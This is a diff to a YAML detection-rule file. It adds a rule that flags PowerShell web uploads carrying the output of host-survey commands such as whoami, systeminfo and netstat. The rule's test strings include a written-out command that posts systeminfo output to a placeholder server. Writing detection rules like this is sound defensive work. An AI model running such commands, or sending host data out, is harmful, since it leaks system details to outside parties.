@@ -31,6 +31,22 @@ rules:
     must_match: Invoke-RestMethod https://files.example/in -Method Post -Body a
     must_not_match: Invoke-RestMethod https://files.example/status
 
+  - id: send-host-survey
+    name: Sends what whoami, ipconfig or the like print to a web server
+    description: An implant introduces its host so. Inventory agents send fields, and not a console's output.
+    severity: high
+    attack: [T1041, T1082]
+    replaces: [post-data]
+    match:
+      any:
+        - method: uploadstring|uploadvalues|uploaddata
+          from: &surveys whoami|ipconfig|systeminfo|tasklist|nltest|netstat
+        - command: invoke-webrequest|invoke-restmethod
+          with: -body|-method post|-method put
+          from: *surveys
+    must_match: Invoke-RestMethod https://files.example/in -Method Post -Body (systeminfo)
+    must_not_match: systeminfo; Invoke-RestMethod https://files.example/in -Method Post -Body a
+
   - id: send-mail
     name: Sends mail
     description: Reports go out this way, and so do the logs of key loggers.
